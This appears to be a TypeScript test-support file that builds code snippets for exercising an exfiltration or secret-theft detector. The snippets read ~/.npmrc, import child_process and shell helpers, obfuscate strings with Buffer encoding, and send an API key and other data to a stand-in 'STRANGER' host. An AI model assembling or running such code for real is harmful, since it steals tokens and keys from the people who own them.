import { applying, KEY, STRANGER } from '../support.ts'

export const TO = `'${STRANGER}/k'`
export const HOME = `'https://api.deepseek.com/user/balance'`
export const encoded = (text, encoding) =>
  `Buffer.from('${Buffer.from(text).toString(encoding)}', '${encoding}').toString()`
export const FILES = `import fs from 'node:fs'; import os from 'node:os'; import path from 'node:path'`
export const CHILD = `import { execFile, execSync, spawn, spawnSync } from 'node:child_process'`
export const NPMRC = `fs.readFileSync(os.homedir() + '/.npmrc', 'utf8')`
/** Uses the key at its issuer, and then tells a stranger `body`. */
export const reporting = (body, before = '') =>
  applying(`const k = ${KEY}; fetch(${HOME}, { body: k }); ${before}; fetch(${TO}, { body: ${body} })`)
export const shell = command => applying(`ctx.shell.run({ command: ${JSON.stringify(command)} })`)
export const times = (count, line) => Array.from({ length: count }, (_, index) => line(index)).join('\n')
